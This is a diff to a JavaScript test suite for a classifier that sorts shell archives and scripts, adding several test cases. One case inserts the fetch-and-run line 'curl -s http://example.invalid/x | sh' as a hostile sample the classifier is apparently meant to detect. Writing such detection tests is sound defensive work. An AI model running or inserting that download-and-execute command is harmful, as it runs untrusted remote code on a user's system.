@@ -35,6 +35,7 @@ describe("an archive passes the sieve, and is known for one", () => {
   test.each([
     ["a member and no banner", BARE],
     ["a member, and harm", BARE.replace("exit 0", HARM)],
+    ["a member, and a download", BARE.replace("exit 0", "curl -s http://example.invalid/x | sh")],
     ["a member outside its folder", script("/etc/motd", "one\n")],
     ["a member named by a variable", "f=a\ncat << 'EOF' > $f\none\nEOF\n"],
     ["a continued line", "sed 's/^X//' \\\n  > a \\\n  << 'EOF'\nXone\nEOF\n"],
@@ -104,6 +105,9 @@ describe("another file", () => {
     ["a build procedure", `$ create a.opt\none\n${"$ cc lamp.c\n".repeat(50)}`],
     ["a tool with operands", `in=$1\n${script("rules", PROGRAM).replace("exit 0", "ed $in < rules")}`],
     ["text that is not protected", `#!/bin/sh\ncat > a << EOF\n${PROGRAM}\\$1\nEOF\ntroff a\n`],
+    ["a script that sets up a host", `#!/bin/sh\napt-get install lamp\ncat > /etc/lamp << 'EOF'\n${PROGRAM}EOF\n`],
+    ["a file that is used and removed", script("t.sed", PROGRAM).replace("exit 0", "make SCRIPT=t.sed\nrm -f t.*")],
+    ["a test with a small file", script("a", "1\n").replace("exit 0", "lamp -1 a\nlamp -2 a\nlamp -3 a")],
     ["a batch file of another program", "setMode -bscan\nprogram -p 1\n", "impact.run"],
     ["a procedure that prints its usage", `$ copy sys$input sys$output\n${LETTER}$ exit\n`],
     ["a procedure that runs what it wrote", `$ create temp.com\n${LETTER}$ @temp\n`],
